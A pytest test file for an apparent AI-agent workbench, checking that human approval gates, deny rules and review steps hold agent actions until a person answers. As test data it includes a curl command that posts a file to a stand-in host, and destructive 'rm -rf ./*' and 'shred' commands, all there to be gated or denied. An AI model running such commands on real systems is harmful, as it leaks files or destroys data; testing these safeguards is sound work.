"""Gates hold one action until a person answers."""

import os
import signal
import subprocess

import pytest

from tests.support.model_server import Say
from tests.support.runs import Round, Script, events, shell, until, write
from workbench.core.commands import Approve, Attend, Configure, Deny, Pause, Resume
from workbench.core.errors import BadInput
from workbench.core.policy.rules import Rule
from workbench.core.steering.obeying import events_for

PART = Round([write("part.txt")], check="test -f part.txt")
UPLOAD = "curl -X POST -d @part.txt https://example.invalid/"  # only ever gated and denied


def rule(effect, pattern):
    return Rule(effect=effect, pattern=pattern)


async def test_a_gate_shows_the_diff_and_an_edited_approval_is_what_runs(desk):
    run = await desk.play(Script(PART), autonomy="ask")
    (gate,) = run.summary().gates
    assert (run.summary().reason, gate.tool, gate.always) == ("gate", "write_file", ("write_file:part.txt",))
    assert "+x" in gate.detail and not (desk.workspace / "part.txt").exists()

    await desk.go_on(run, Approve(arguments={"path": "part.txt", "content": "edited\n"}))

    assert (run.summary().status, (desk.workspace / "part.txt").read_text()) == ("verified", "edited\n")
    assert "The person edited this call" in desk.seen("executor")[-1].results[0]
    assert [record.author for record in run.log.records(kinds=["gate_answered"])] == ["person"]


@pytest.mark.parametrize(
    ("command", "cause"),
    [
        (Approve(arguments={"cmd": "ls"}), "no argument 'cmd'"),
        (Approve(arguments={"timeout": 5}), "lack 'command'"),
        (Approve(arguments={"command": 7}), "type string"),
        (Approve(arguments={"command": "rm a"}), "edited call is refused"),
        (Approve(gate="g7"), "g7 is not open"),
    ],
)
async def test_a_wrong_answer_is_refused_and_the_gate_stays_open(desk, command, cause):
    run = await desk.play(Script(Round([shell("touch a")])), autonomy="ask", rules=[rule("deny", "rm *")])

    with pytest.raises(BadInput, match=cause):
        events_for(run.state(), command)
    await desk.go_on(run, command)
    assert [gate.id for gate in run.summary().gates] == ["g1"]


async def test_an_approval_holds_for_one_action_and_always_for_the_narrow_rule(desk):
    again = shell("touch a.ok")
    run = await desk.play(Script(Round([again, again, again, shell("mkdir b")])), autonomy="ask")

    await desk.go_on(run, Approve())
    assert [gate.id for gate in run.summary().gates] == ["g2"]
    await desk.go_on(run, Approve(always=True))
    assert [gate.subject for gate in run.summary().gates] == ["mkdir b"]
    await desk.go_on(run, Deny(reason="No folders."))

    assert (
        "No folders." in desk.seen("executor")[-1].results[-1] and "mkdir b → denied" in desk.seen("auditor")[0].opening
    )
    assert [path.name for path in desk.workspace.iterdir()] == ["a.ok"]


async def test_parallel_calls_are_gated_one_by_one(desk):
    run = await desk.play(Script(Round([Say(calls=[write("a"), write("b")])])), autonomy="ask")
    await desk.go_on(run, Deny())
    await desk.go_on(run, Approve())

    assert (run.summary().status, [path.name for path in desk.workspace.iterdir()]) == ("verified", ["b"])


async def test_resume_and_pause_answer_no_gate(desk):
    run = await desk.play(Script(PART), autonomy="ask")
    for command in (Resume(), Pause(), Resume(), Pause()):
        await desk.go_on(run, command)
        assert [gate.id for gate in run.summary().gates] == ["g1"]

    await desk.go_on(run, Approve())
    assert run.summary().reason == "paused" and not (desk.workspace / "part.txt").exists()


@pytest.mark.parametrize(
    ("change", "written"),
    [
        (Configure(autonomy="guarded"), True),
        (Configure(add_rules=(rule("allow", "write_file:*.txt"),)), True),
        (Configure(add_rules=(rule("deny", "write_file:*.txt"),)), False),
    ],
)
async def test_a_change_of_level_or_rules_lifts_a_gate_that_no_longer_asks(desk, change, written):
    run = await desk.play(Script(Round([write("part.txt")])), autonomy="ask")
    await desk.go_on(run, change)

    assert [event.answer for event in events(run, "gate_answered")] == ["lifted"]
    assert (run.summary().status, (desk.workspace / "part.txt").exists()) == ("verified", written)


@pytest.mark.parametrize(("outside", "pushed"), [(None, True), (False, False)])
async def test_an_approved_push_leaves_the_sandbox_unless_the_person_keeps_it_in(desk, outside, pushed):
    remote = desk.root / "user" / "remote.git"
    subprocess.run(["git", "init", "-q", "--bare", remote], check=True)
    commit = "git init -qb main && git -c user.name=a -c user.email=a@example.invalid commit -qm a --allow-empty"
    run = await desk.play(Script(Round([shell(commit), shell(f"git push {remote} main")])), autonomy="guarded")
    assert run.summary().gates[0].needs_outside

    await desk.go_on(run, Approve(outside=outside))

    assert (remote / "refs/heads/main").exists() == pushed


async def test_a_check_and_an_auditor_s_command_ask_for_outside_effects_and_meet_deny_rules(desk):
    looks = [shell("rm -rf ./*"), shell("shred x"), shell(UPLOAD)]
    run = await desk.play(Script(Round(check=UPLOAD, looks=looks)), autonomy="guarded", rules=[rule("deny", "shred *")])
    assert run.summary().gates[0].kind == "check"
    await desk.go_on(run, Deny(reason="Not that host."))
    (gate,) = run.summary().gates
    assert (gate.role, gate.subject, gate.can_leave_sandbox) == ("auditor", UPLOAD, False)
    await desk.go_on(run, Configure(add_rules=(rule("deny", "curl *"),), caps={"max_rounds": 1}))

    assert [call.outcome for call in events(run, "tool_finished") if call.role == "auditor"] == [
        "ok",
        "denied",
        "denied",
        "ok",
    ]
    assert "Not that host." in run.state().plan.nodes["n1"].failure and events(run, "check_started") == []


async def test_a_link_gets_no_call_past_a_rule(desk):
    (desk.workspace / "notes.md").symlink_to("secret.txt")
    rules = [rule("allow", "write_file:*.md")]
    run = await desk.play(Script(Round([write("notes.md")])), autonomy="ask", rules=rules)

    assert run.summary().reason == "gate" and not (desk.workspace / "secret.txt").exists()


async def test_each_review_gate_holds_its_step(desk):
    run = await desk.play(Script(PART), reviews=["plan", "contract", "verdict", "result"])
    seen = []
    while run.summary().gates:
        seen.append((run.summary().gates[0].kind, len(desk.seen("executor")), len(desk.seen("manager"))))
        await desk.go_on(run, Approve())

    assert seen == [("plan", 0, 1), ("contract", 0, 1), ("verdict", 2, 1), ("result", 2, 2)]
    assert run.summary().status == "verified"


@pytest.mark.parametrize("review", ["plan", "contract", "verdict", "result"])
async def test_a_denied_review_goes_back_to_the_manager_with_its_reason(desk, review):
    run = await desk.play(Script(PART, [], Round(node="n1")), reviews=[review])
    asked = len(desk.seen("manager"))
    await desk.go_on(run, Deny(reason="Not like that."))

    assert "Not like that." in desk.seen("manager")[asked].opening
    assert run.summary().reason == "gate"


async def test_an_edited_contract_is_the_one_that_is_executed_and_checked(desk):
    run = await desk.play(Script(PART), reviews=["contract"])
    criteria = [{"text": "It is long", "check": "test -s part.txt"}]
    await desk.go_on(run, Approve(arguments={"goal": "Make part 1, and neatly", "criteria": criteria}))

    assert "and neatly" in desk.seen("executor")[0].opening
    assert [event.check for event in events(run, "check_finished")] == ["test -s part.txt"]


async def test_with_the_person_away_a_gate_blocks_its_node_and_other_work_goes_on(desk):
    script = Script(Round([write("asked.txt")]), Round([write("free.txt")]), [], Round([write("asked.txt")], node="n1"))
    run = await desk.play(script, rules=[rule("ask", "write_file:asked.txt")], away_seconds=1e-6)
    await desk.go_on(run, Attend())

    state = run.state()
    assert [state.plan.status(key) for key in ("n1", "n2")] == ["blocked", "verified"]
    assert (run.summary().reason, [gate.id for gate in state.deferred]) == ("gate", ["g1"])
    await desk.go_on(run, Approve())
    assert run.summary().status == "verified" and (desk.workspace / "asked.txt").exists()
    assert len(events(run, "gate_opened")) == 1 and run.state().grants == ()


async def test_a_late_approval_lets_no_other_node_s_call_through(desk):
    script = Script(Round([write("asked.txt")]), [], Round([write("asked.txt")]))
    run = await desk.play(script, rules=[rule("ask", "write_file:asked.txt")], away_seconds=1e-6)
    await desk.go_on(run, Attend())
    await desk.go_on(run, Approve())

    assert [event.gate.node for event in events(run, "gate_opened")] == ["n1", "n2"]
    assert not (desk.workspace / "asked.txt").exists()


def test_the_service_wakes_a_run_whose_worker_is_gone_to_defer_its_gate(desk):
    run = desk.start(Script(PART), autonomy="ask", away_seconds=3)
    os.kill(run.wait().worker_pid, signal.SIGKILL)

    until(lambda: run.state().deferred)
    assert run.state().plan.status("n1") == "blocked"
